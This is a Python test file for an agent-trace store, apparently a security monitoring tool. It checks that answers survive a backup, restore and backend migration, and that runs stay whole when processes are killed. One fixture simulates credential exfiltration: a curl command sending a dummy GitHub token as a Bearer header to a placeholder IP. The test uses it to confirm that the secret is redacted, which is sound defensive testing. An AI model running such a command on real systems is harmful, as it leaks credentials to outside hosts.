"""A store on the managed server is moved to 5.26, and then has its loader and server killed."""

import pytest

import faults
from agentspoor.queries.check.gate import check
from agentspoor.queries.comparison.similar import similar
from agentspoor.queries.history.links import links
from agentspoor.queries.hunts.hunt import hunt
from agentspoor.store.upkeep.backup import backup
from agentspoor.store.upkeep.restore import restore
from support.stores import DEMO
from support.traces import Trace

pytestmark = pytest.mark.slow

SETTINGS = {
    "filter.toml": 'always = ["/proc", "/sys", "/dev"]',
    "hunts/mine.cypher": "// Which runs are tagged?\nMATCH (r:Run) WHERE r.tags <> [] RETURN r.id",
    "analyzers/mine.cypher": "// Is it there?\nMATCH (r:Run {id: $run}) RETURN r.id AS object",
    "rules/mine.toml": """[[rule]]
id = "mine"
class = "untrusted-exec"
severity = "low"
reason = "It is there."
query = "MATCH (r:Run {id: $run}) RETURN r.id AS object"
""",
}


def answers(store):
    runs = [run.run for run in store.runs().runs]
    questions = [store.star, store.alerts, store.diagnose, store.annotations]
    found = {"runs": store.runs(), "check": check(store, runs), "hunt": hunt(store, "mine")}
    found["compare"] = store.compare(task="cite")
    for run in runs:
        found |= {f"{ask.__name__} {run}": ask(run) for ask in questions}
        found |= {f"{ask.__name__} {run}": ask(store, run) for ask in (links, similar)}
    return {name: answer.model_dump(mode="json") for name, answer in found.items()}


def test_a_store_that_is_moved_to_the_lts_gives_the_same_answers(
    managed, managed_home, new_store, lts, tmp_path
):
    for name, text in SETTINGS.items():
        (managed_home / name).parent.mkdir(exist_ok=True)
        (managed_home / name).write_text(text)
    secret, trace = "ghp_" + "a1B2" * 9, Trace()
    trace.program(None, "curl", "-H", f"Authorization: Bearer {secret}", connects=["203.0.113.9"])
    managed.ingest([DEMO, trace.save(tmp_path / "with-a-secret", allow={"hosts": []})])
    managed.tag("exfil", ["incident"])
    managed.note("exfil", "The key was a dummy.")
    managed.acknowledge("exfil", managed.alerts("exfil").alerts[0].id, "seen")
    before = answers(managed)
    assert before["hunt"]["rows"] == [["exfil"]]
    assert "Bearer " in str(before)
    assert secret not in str(before)
    backup(managed.evidence, tmp_path / "store.zip")
    for name in SETTINGS:
        (managed_home / name).unlink()
    managed.remove(*(run.run for run in managed.runs().runs))

    moved = new_store("neo4j")
    assert sorted(restore(moved, tmp_path / "store.zip").settings) == sorted(SETTINGS)
    after = answers(moved)
    assert after.keys() == before.keys()
    for name in before:
        assert after[name] == before[name], name


def test_a_run_is_whole_or_absent_whenever_the_loader_or_the_server_is_killed(managed):
    outcomes = faults.kills(managed, moments=5, server_kills=1, seed=1)
    assert (outcomes["kills of the loader"], outcomes["kills of the server"]) == (4, 1)
